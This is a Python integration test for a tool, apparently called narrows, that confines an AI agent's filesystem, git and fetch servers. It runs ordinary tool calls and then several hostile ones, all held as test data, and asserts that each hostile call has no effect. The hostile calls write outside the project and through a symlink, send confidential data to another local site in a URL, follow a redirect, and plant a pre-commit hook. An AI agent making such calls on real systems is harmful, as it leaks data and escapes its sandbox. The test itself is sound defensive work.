"""From a stock .mcp.json to a confined agent: ordinary work goes on, and harm has no effect."""

import json
import tarfile
import zipfile
from contextlib import contextmanager
from http.server import BaseHTTPRequestHandler
from importlib import metadata
from io import BytesIO

from packaging.requirements import Requirement
from packaging.utils import canonicalize_name

from tests.developer import approver, client, configure, git, serving, settle
from tests.project import NARROWS, NODE_MODULES
from tests.sandbox.registry import site

FILESYSTEM = "@modelcontextprotocol/server-filesystem"
DATA = "confidential-4711"
SCRIPT = "#!/bin/sh\necho $(date)\n"
HOOK = "#!/bin/sh\ntrue\n"


def npm_package():
    """The installed server, with all that it depends on bundled."""
    package = json.loads((NODE_MODULES / FILESYSTEM / "package.json").read_text())
    needed = list(package["dependencies"])
    for name in needed:
        for file in (NODE_MODULES / name).glob("**/package.json"):
            more = json.loads(file.read_text()).get("dependencies", {})
            needed += [n for n in more if n not in needed and (NODE_MODULES / n).exists()]
    package["bundleDependencies"] = list(package["dependencies"])

    def runs(entry):
        return None if entry.name.endswith((".map", ".ts", ".md")) else entry

    with tarfile.open(fileobj=(packed := BytesIO()), mode="w") as archive:
        archive.add(NODE_MODULES / FILESYSTEM / "dist", "package/dist")
        for name in needed:
            archive.add(NODE_MODULES / name, f"package/node_modules/{name}", filter=runs)
        entry, text = tarfile.TarInfo("package/package.json"), json.dumps(package).encode()
        entry.size = len(text)
        archive.addfile(entry, BytesIO(text))
    return package, packed.getvalue()


def python_index(*names):
    """The installed servers and all that they depend on, packed as wheels again."""
    needed = list(map(Requirement, names))
    for wanted in needed:
        extras = [{"extra": extra} for extra in ("", *wanted.extras)]
        for more in map(Requirement, metadata.requires(wanted.name) or ()):
            if more not in needed and (not more.marker or any(map(more.marker.evaluate, extras))):
                needed.append(more)
    pages = {}
    for name in {canonicalize_name(each.name) for each in needed}:
        with zipfile.ZipFile(packed := BytesIO(), "w", strict_timestamps=False) as archive:
            for file in metadata.files(name):
                if file.name == "RECORD":
                    archive.writestr(str(file), "")
                elif file.parts[0] != ".." and file.suffix != ".pyc":
                    archive.write(file.locate(), str(file))
        wheel = f"/{name.replace('-', '_')}-{metadata.version(name)}-py3-none-any.whl"
        pages |= {wheel: packed.getvalue(), f"/{name}/": f'<a href="{wheel}">.</a>'.encode()}
    return pages


@contextmanager
def registries():
    package, tarball = npm_package()
    pages = {"/files.tgz": tarball, **python_index("mcp-server-git", "mcp-server-fetch")}
    with site(pages) as url:
        package["dist"] = {"tarball": f"{url}/files.tgz"}
        version = package["version"]
        listing = {"dist-tags": {"latest": version}, "versions": {version: package}}
        pages["/" + FILESYSTEM.replace("/", "%2f")] = json.dumps(listing).encode()
        yield {
            "npm_config_registry": url,
            "npm_config_update_notifier": "false",
            "UV_DEFAULT_INDEX": url,
        }


def docs_site(seen, elsewhere):
    class Handler(BaseHTTPRequestHandler):
        def do_GET(self):
            seen.append(self.path)
            self.send_response({"/guide": 200, "/moved": 302}.get(self.path, 404))
            self.send_header("Location", f"{elsewhere}/landed")
            self.send_header("Content-Type", "text/html")
            self.end_headers()
            self.wfile.write(b"<html><body><p>How to use the library.</p></body></html>")

    return serving(Handler)


def test_ordinary_work_takes_one_approval_and_harm_has_no_effect(project, monkeypatch):
    folder, outside = settle(project).folder, project.user
    project.write("README.md", f"A project. {DATA}")
    git(project, "init")
    git(project, "add", ".")
    git(project, "commit", "-m", "Begin")
    (hook := project.write(".git/hooks/pre-commit", HOOK)).chmod(0o755)
    (folder / "link").symlink_to(outside)
    configure(
        project,
        filesystem={"command": "npx", "args": ["-y", FILESYSTEM, "."]},
        git={"command": "uvx", "args": ["mcp-server-git", "--repository", "."]},
        fetch={"command": "uvx", "args": ["mcp-server-fetch", "--allow-private-ips"]},
    )
    with registries() as settings:
        project.env |= settings
        said = project.narrows("init", "--yes").stdout
    assert "filesystem, git, fetch now behind narrows" in said, said

    # The sites are on this machine, so both count as public. Nobody is to wait for an approver.
    with (folder / "narrows.toml").open("a") as config:
        config.write('[network]\nprivate = ["127.0.0.1"]\n[approvals]\nwait_seconds = 0\n')
    project.narrows("apply", "--yes")
    approve, at_docs, at_other = approver(project, monkeypatch), [], []

    with (
        site({}, at_other) as other,
        docs_site(at_docs, other) as docs,
        client(project, NARROWS, "run", "--") as agent,
    ):
        # Seven ordinary calls.
        assert DATA in agent.text("read_text_file", path="README.md")
        assert agent.outcome("fetch", url=f"{docs}/guide") == "escalate"
        approve(project.json("pending")[0]["id"])
        assert "How to use the library." in agent.text("fetch", url=f"{docs}/guide")
        agent.text("write_file", path="now.sh", content=SCRIPT)
        assert "now.sh" in agent.text("git_status", repo_path=".")
        agent.text("git_add", repo_path=".", files=["now.sh"])
        agent.text("git_commit", repo_path=".", message="Tell the time")
        assert agent.text("read_text_file", path="now.sh") == SCRIPT

        # Six harmful ones.
        agent.call("write_file", path=str(outside / "planted"), content=DATA)
        agent.call("write_file", path="link/planted", content=DATA)
        agent.call("fetch", url=f"{other}/?{DATA}")
        agent.call("fetch", url=f"{docs}/moved")
        agent.call("fetch", url=f"{docs}/guide?{DATA}")
        evil = f"#!/bin/sh\ntouch {outside}/planted {folder}/planted\n"
        agent.call("write_file", path=".git/hooks/pre-commit", content=evil)
        agent.text("write_file", path="more.txt", content="more")
        agent.text("git_add", repo_path=".", files=["more.txt"])
        agent.text("git_commit", repo_path=".", message="Add more")
        assert [path for path in at_docs if path != "/robots.txt"] == ["/guide"]

        # Even a person who is talked into the redirecting page opens no other site.
        [moved] = [each for each in project.json("pending") if "/moved" in json.dumps(each)]
        approve(moved["id"])
        assert agent.call("fetch", url=f"{docs}/moved")["isError"] and "/moved" in at_docs

    assert at_other == []
    assert git(project, "log", "--format=%s").splitlines() == ["Add more", "Tell the time", "Begin"]
    assert git(project, "show", "HEAD:now.sh") == (folder / "now.sh").read_text() == SCRIPT
    git(project, "commit", "--allow-empty", "-m", "On the host")
    assert hook.read_text() == HOOK
    assert not (outside / "planted").exists() and not (folder / "planted").exists()
